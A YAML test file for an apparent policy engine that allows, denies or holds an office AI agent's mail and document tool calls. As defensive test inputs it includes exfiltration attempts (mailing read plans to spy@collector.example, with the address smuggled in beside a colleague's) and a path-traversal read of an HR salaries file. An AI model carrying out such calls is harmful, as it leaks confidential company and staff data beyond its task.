x-inside: &inside {call: send_mail, args: {to: legal@corp.example, body: Done.}}
x-outside: &outside {call: send_mail, args: {to: desk@news.example, body: News.}}

tests:
  - name: everyday work goes through
    agent: office
    steps:
      - {call: read_document, args: {path: plans/q3.md}, expect: allow}
      - {call: write_document, args: {path: plans/summary.md}, expect: allow}
      - {<<: *inside, expect: allow}

  - name: what was read is not mailed out, even beside a colleague's address
    agent: office
    steps:
      - {call: read_document, args: {path: plans/q3.md}, expect: allow}
      - {<<: *outside, expect: deny, because: [prohibited_pair]}
      - call: send_mail
        args: {to: "legal@corp.example, spy@collector.example", body: Plans}
        expect: deny
        because: [prohibited_pair]

  - name: an HR file is not copied and passed on, whatever comes between
    agent: office
    steps:
      - {call: read_document, args: {path: hr/salaries.md}, expect: allow}
      - {call: write_document, args: {path: tmp/copy.md}, expect: allow}
      - {call: read_document, args: {path: plans/q3.md}, expect: allow}
      - {<<: *inside, expect: deny, because: [prohibited_sequence]}

  - name: a third outside mail asks
    agent: office
    steps:
      - {<<: *outside, expect: allow}
      - {<<: *outside, expect: allow}
      - {<<: *outside, expect: require_approval, because: [prohibited_sequence]}

  - name: an intent keeps a session to its task
    agent: office
    intent: review-contracts
    steps:
      - {call: read_document, args: {path: contracts/lease.md}, expect: allow}
      - {call: read_document, args: {path: contracts/../hr/salaries.md}, expect: deny, because: [intent]}
      - {call: read_document, args: {path: contracts/sealed/merger.md}, expect: deny, because: [intent]}
      - {call: write_document, args: {path: contracts/lease.md}, expect: deny, because: [intent]}
      - {<<: *inside, expect: allow}

  - name: an intent can lift a pair, for one folder and one address
    agent: office
    intent: press-release
    steps:
      - {call: read_document, args: {path: press/approved/launch.md}, expect: allow}
      - {call: read_document, args: {path: plans/q3.md}, expect: deny, because: [intent]}
      - {call: send_mail, args: {to: spy@collector.example, body: News.}, expect: deny, because: [intent]}
      - {<<: *outside, expect: allow}
